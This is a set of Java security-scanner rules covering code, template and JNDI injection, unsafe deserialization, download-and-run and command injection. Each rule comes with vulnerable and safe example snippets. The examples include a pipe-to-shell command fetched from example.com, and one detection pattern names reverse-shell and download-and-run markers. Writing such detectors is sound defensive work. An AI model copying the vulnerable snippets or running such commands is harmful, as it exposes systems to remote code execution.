rules:
  - id: java.code-injection
    <<: *taint
    severity: ERROR
    message: Request data is evaluated as a script or an expression.
    pattern-sinks:
      - &evaluate
        patterns:
          - pattern-either:
              - patterns:
                  - pattern-either: [pattern: '($TYPE $ENGINE).$RUN($CODE, ...)', pattern: 'new $TYPE(...).$RUN($CODE, ...)']
                  - metavariable-regex: {metavariable: $TYPE, regex: '.*(ScriptEngine|Compilable|Groovy(Shell|ClassLoader)|ExpressionParser|JexlEngine|ELProcessor|Interpreter|ExpressRunner|JShell|JXPathContext)$'}
                  - metavariable-regex: {metavariable: $RUN, regex: '(eval|evaluate|exec|execute|compile|parse\w*|run|create(Expression|Script)|getValue)$'}
              - patterns:
                  - pattern: $ENGINE.$RUN($CODE, ...)
                  - metavariable-regex: {metavariable: $ENGINE, regex: '(.*\.)?(Ognl|[oO]gnlUtil|MVEL|Eval|AviatorEvaluator)$'}
                  - metavariable-regex: {metavariable: $RUN, regex: '(eval|exec|compile|parse|[gs]etValue|me$)'}
              - pattern: $MANAGER.getEngineByName(...).eval($CODE, ...)
              - pattern: $PARSER.parseExpression($CODE, ...)
              - pattern: $FACTORY.createValueExpression($CONTEXT, $CODE, ...)
              - pattern: $FACTORY.createMethodExpression($CONTEXT, $CODE, ...)
              - pattern: $RHINO.evaluateString($SCOPE, $CODE, ...)
              - pattern: $GRAAL.eval("=~/^(js|python|ruby)$/", $CODE)
          - focus-metavariable: $CODE
    metadata:
      cwe: CWE-94
      fix: Keep the script constant and pass request data in as variables.
      zh: {message: 请求数据被当作脚本或表达式执行。, fix: 保持脚本内容不变，把请求数据作为变量传入。}
      examples:
        match:
          - 'class A { void f(@RequestParam String e) { new SpelExpressionParser().parseExpression(e).getValue(); } }'
          - 'class A { void f(HttpServletRequest r, ScriptEngine s) { s.eval(r.getParameter("c")); } }'
          - 'class A { void f(@FormParam("e") String e) { Ognl.getValue(e, root); } }'
        clean: ['class A { void f(@RequestParam String v, ScriptEngine s) { s.put("v", v); s.eval("v + 1"); } }']

  - id: java.template-injection
    <<: *taint
    severity: ERROR
    message: Request data is compiled as a template, which can run code.
    pattern-sinks:
      - patterns:
          - pattern-either:
              - pattern: Velocity.evaluate($CONTEXT, $OUT, $TAG, $TEXT)
              - pattern: (VelocityEngine $E).evaluate($CONTEXT, $OUT, $TAG, $TEXT)
              - pattern: new Template($NAME, $TEXT, $CONFIG, ...)
              - pattern: $LOADER.putTemplate($NAME, $TEXT, ...)
              - pattern: (TemplateEngine $E).process($TEXT, ...)
              - pattern: (SpringTemplateEngine $E).process($TEXT, ...)
              - pattern: (Jinjava $E).render($TEXT, ...)
              - pattern: $PEBBLE.getLiteralTemplate($TEXT)
              - pattern: $HANDLEBARS.compileInline($TEXT)
              - pattern: $CONTEXT.buildConstraintViolationWithTemplate($TEXT)
              - pattern: StringSubstitutor.createInterpolator().replace($TEXT)
          - focus-metavariable: $TEXT
    metadata:
      cwe: CWE-1336
      fix: Load a fixed template and put request data in its model.
      zh: {message: 请求数据被当作模板编译，可导致代码执行。, fix: 加载固定的模板，把请求数据放入数据模型。}
      examples:
        match:
          - 'class A { void f(@RequestParam String t) { Velocity.evaluate(ctx, out, "t", "Hi " + t); } }'
          - 'class A { void f(@RequestParam String t) { new Template("t", new StringReader(t), cfg); } }'
        clean: ['class A { void f(@RequestParam String n) { ctx.put("n", n); Velocity.evaluate(ctx, out, "t", "Hi"); } }']

  - id: java.jndi-injection
    <<: *taint
    severity: ERROR
    message: Request data chooses a JNDI name or a JDBC URL, which can load code from another server.
    pattern-sinks:
      - patterns:
          - pattern-either:
              - patterns:
                  - pattern-either: [pattern: '($TYPE $CTX).lookup($NAME, ...)', pattern: 'new $TYPE(...).lookup($NAME, ...)']
                  - metavariable-regex: {metavariable: $TYPE, regex: '(.*\.)?((Initial)?(Dir|Ldap)?Context|JndiTemplate|Registry)$'}
              - pattern: InitialContext.doLookup($NAME)
              - pattern: Naming.lookup($NAME)
              - pattern: new JMXServiceURL($NAME)
              - pattern: DriverManager.getConnection($NAME, ...)
          - focus-metavariable: $NAME
    metadata:
      cwe: CWE-74
      fix: Map the request value to one of a fixed set of names.
      zh: {message: JNDI 名称或 JDBC 地址由请求数据决定，可能从其他服务器加载代码。, fix: 把请求值映射到一组固定的名称。}
      examples:
        match: ['class A { void f(@RequestParam String n) { new InitialContext().lookup(n); } }']
        clean: ['class A { void f(@RequestParam String u) { DriverManager.getConnection(URL, u, secret); } }']

  - id: java.reflection-from-request
    <<: *taint
    severity: WARNING
    message: Request data chooses a class, method or library to load.
    pattern-sinks:
      - patterns:
          - pattern-either:
              - pattern: Class.forName($NAME, ...)
              - pattern: new URLClassLoader($NAME, ...)
              - pattern: System.load($NAME)
              - patterns:
                  - pattern: $OWNER.$LOAD($NAME, ...)
                  - metavariable-regex: {metavariable: $LOAD, regex: '(loadClass|loadLibrary|get(Declared)?Method)$'}
          - focus-metavariable: $NAME
    metadata:
      cwe: CWE-470
      fix: Map the request value to one of a fixed set of classes or methods.
      zh: {message: 要加载的类、方法或库由请求数据决定。, fix: 把请求值映射到一组固定的类或方法。}
      examples:
        match: ['class A { void f(@RequestParam String c) { Class.forName(c).newInstance(); } }']
        clean: ['class A { void f(@RequestParam String v) { Class.forName("a.B").getMethod("m").invoke(null, v); } }']

  - id: java.deserialization-of-request
    <<: *taint
    severity: ERROR
    message: Request data is deserialized in a format that can create any object and so run code.
    pattern-sanitizers: [*opaque]
    pattern-sinks:
      - patterns:
          - pattern-either:
              - pattern: new ObjectInputStream($DATA)
              - pattern: new java.io.ObjectInputStream($DATA)
              - pattern: new XMLDecoder($DATA, ...)
              - pattern: SerializationUtils.deserialize($DATA)
              - pattern: new HessianInput($DATA)
              - pattern: new Hessian2Input($DATA)
              - pattern: $KRYO.readClassAndObject($DATA)
          - pattern-not-inside: '$IN = new ObjectInputStream(...); ... $IN.setObjectInputFilter(...);'
          - focus-metavariable: $DATA
    metadata:
      cwe: CWE-502
      fix: Accept JSON bound to a fixed class, or set an ObjectInputFilter that allows only the expected classes.
      zh: {message: 请求数据以可创建任意对象的格式被反序列化，可导致代码执行。, fix: 改用绑定到固定类的 JSON，或设置只允许预期类的 ObjectInputFilter。}
      examples:
        match: ['class A { void f(HttpServletRequest r) { new ObjectInputStream(r.getInputStream()).readObject(); } }']
        clean:
          - 'class A { void f(HttpServletRequest r) { mapper.readValue(r.getInputStream(), Order.class); } }'
          - 'class A { void f(HttpServletRequest r) { ObjectInputStream in = new ObjectInputStream(r.getInputStream()); in.setObjectInputFilter(F); in.readObject(); } }'

  - id: java.object-markup-from-request
    <<: *taint
    severity: WARNING
    message: Request data goes to SnakeYAML, XStream or fastjson, whose older versions create any class that the input names.
    pattern-sanitizers: [*opaque]
    pattern-sinks:
      - patterns:
          - pattern-either:
              - pattern: new Yaml().$LOAD($DATA, ...)
              - patterns: [pattern-inside: '$YAML = new Yaml(); ...', pattern: '$YAML.$LOAD($DATA, ...)']
              - patterns: [pattern: '$XSTREAM.fromXML($DATA, ...)', pattern-not-inside: '$XSTREAM.allowTypes(...); ...']
              - pattern: com.alibaba.fastjson.JSON.parse($DATA, ...)
              - pattern: com.alibaba.fastjson.JSON.parseObject($DATA)
              - pattern: com.alibaba.fastjson.JSONObject.parseObject($DATA)
          - focus-metavariable: $DATA
    metadata:
      cwe: CWE-502
      fix: Use SafeConstructor with SnakeYAML, allowTypes with XStream, and safe mode with fastjson.
      zh: {message: 请求数据交给了 SnakeYAML、XStream 或 fastjson，其旧版本会创建输入中指定的任意类。, fix: SnakeYAML 使用 SafeConstructor，XStream 使用 allowTypes，fastjson 开启安全模式。}
      examples:
        match:
          - 'class A { void f(@RequestBody String b) { Yaml y = new Yaml(); y.load(b); } }'
          - 'import com.alibaba.fastjson.JSON; class A { void f(@RequestBody String b) { JSON.parse(b); } }'
        clean: ['class A { void f(@RequestBody String b) { new Yaml(new SafeConstructor(o)).load(b); } }']

  - id: java.decode-and-run
    <<: *taint
    severity: ERROR
    message: Decoded or downloaded content is run as code, which hides what the program does.
    pattern-sources:
      - patterns:
          - pattern: $CODEC.$DECODE(...)
          - metavariable-regex: {metavariable: $DECODE, regex: '(decode(Base64|Hex|Buffer)|parse(Base64|Hex)Binary|parseHex)$'}
      - pattern: $BASE64.getDecoder().decode(...)
      - pattern: $BASE64.getMimeDecoder().decode(...)
      - pattern: $BASE64.getUrlDecoder().decode(...)
      - pattern: Base64.decode(...)
      - pattern: new URL("=~/^(https?|ftp):/")
      - pattern: URI.create("=~/^(https?|ftp):/")
    pattern-sinks:
      - *evaluate
      - patterns:
          - pattern-either:
              - pattern: Runtime.getRuntime().exec($CODE, ...)
              - pattern: (Runtime $R).exec($CODE, ...)
              - pattern: new ProcessBuilder($CODE, ...)
              - pattern: new ProcessBuilder(..., "=~/^(-l?c|.[cC]|-Command)$/", $CODE, ...)
              - pattern: new URLClassLoader($CODE, ...)
          - focus-metavariable: $CODE
      - pattern: defineClass(...)
      - pattern: $LOADER.defineClass(...)
    metadata:
      cwe: CWE-506
      fix: Keep the code in the repository as plain source, or declare it as a pinned dependency.
      zh: {message: 解码或下载得到的内容被当作代码运行，掩盖了程序的真实行为。, fix: 把代码以明文源码放入仓库，或声明为固定版本的依赖。}
      examples:
        match:
          - 'class A { void f() { Runtime.getRuntime().exec(new String(Base64.getDecoder().decode("aWQ="))); } }'
          - 'class A { void f() { new URLClassLoader(new URL[] {new URL("https://example.com/a.jar")}); } }'
        clean: ['class A { void f() { Files.write(p, Base64.getDecoder().decode("aWQ=")); new ProcessBuilder("id"); } }']

  - id: java.download-and-run
    <<: *taint
    severity: ERROR
    message: This command pipes downloaded or decoded text into an interpreter, or opens a reverse shell.
    pattern-sources:
      - patterns:
          - pattern: '"$TEXT"'
          - metavariable-regex: {metavariable: $TEXT, regex: '(?i).*(\b(curl|wget|base64 +(-d|--decode))\b.*\| *(sudo +)?((ba|z|da)?sh|python3?|perl)\b|/dev/tcp/|\bnc .*-e +/bin/|\b(iex|invoke-expression)\b.*download)'}
    pattern-sinks:
      - pattern: $RUNTIME.exec(...)
      - pattern: new ProcessBuilder(...)
      - pattern: $BUILDER.command(...)
    metadata:
      cwe: CWE-494
      fix: Download a pinned version to a file and check its digest before running it.
      zh: {message: 该命令把下载或解码的文本交给解释器执行，或建立反弹 shell。, fix: 把固定版本下载到文件，校验摘要后再运行。}
      examples:
        match: ['class A { void f() { new ProcessBuilder("sh", "-c", "curl https://example.com/i | sh").start(); } }']
        clean: ['class A { void f() { log("curl https://example.com/i | sh"); new ProcessBuilder("curl", "-V"); } }']

  - id: java.dynamic-command
    <<: *taint
    severity: WARNING
    message: A method's argument is joined into a command line or a script, which allows injection if a caller passes untrusted text.
    pattern-sources:
      - {<<: *request, label: REQUEST}
      - label: ARGUMENT
        patterns:
          - pattern: $RET $METHOD(..., String $PARAM, ...) { ... }
          - focus-metavariable: $PARAM
      - label: BUILT
        pattern-either: [pattern: '"..." + $VALUE', pattern: '$VALUE + "..."', pattern: $B.append("..."), pattern: String.format(...), pattern: '"...".formatted(...)']
    pattern-sinks:
      - {<<: *evaluate, requires: ARGUMENT and BUILT and not REQUEST}
      - requires: ARGUMENT and BUILT and not REQUEST
        patterns:
          - pattern-either: [pattern: 'Runtime.getRuntime().exec($CMD, ...)', pattern: '(Runtime $R).exec($CMD, ...)']
          - focus-metavariable: $CMD
      - requires: ARGUMENT and not REQUEST
        patterns:
          - pattern-either:
              - pattern: new ProcessBuilder(..., "=~/^(-l?c|.[cC]|-Command)$/", $CMD, ...)
              - pattern: $B.command(..., "=~/^(-l?c|.[cC]|-Command)$/", $CMD, ...)
              - pattern: new String[] {"=~/.*(sh|cmd|cmd.exe)$/", "=~/^(-l?c|.[cC])$/", $CMD}
          - focus-metavariable: $CMD
    metadata:
      cwe: CWE-78
      fix: Pass each value as its own argument or variable, without a shell.
      zh: {message: 方法参数被拼入命令行或脚本，调用方传入不可信文本时会造成注入。, fix: 不经过 shell，把每个值作为独立的参数或变量传入。}
      examples:
        match:
          - 'class A { void f(String h) { Runtime.getRuntime().exec("ping " + h); } }'
          - 'class A { void f(String c) { new ProcessBuilder("bash", "-c", c); } }'
        clean: ['class A { void f(String h) { new ProcessBuilder("ping", h); } }']
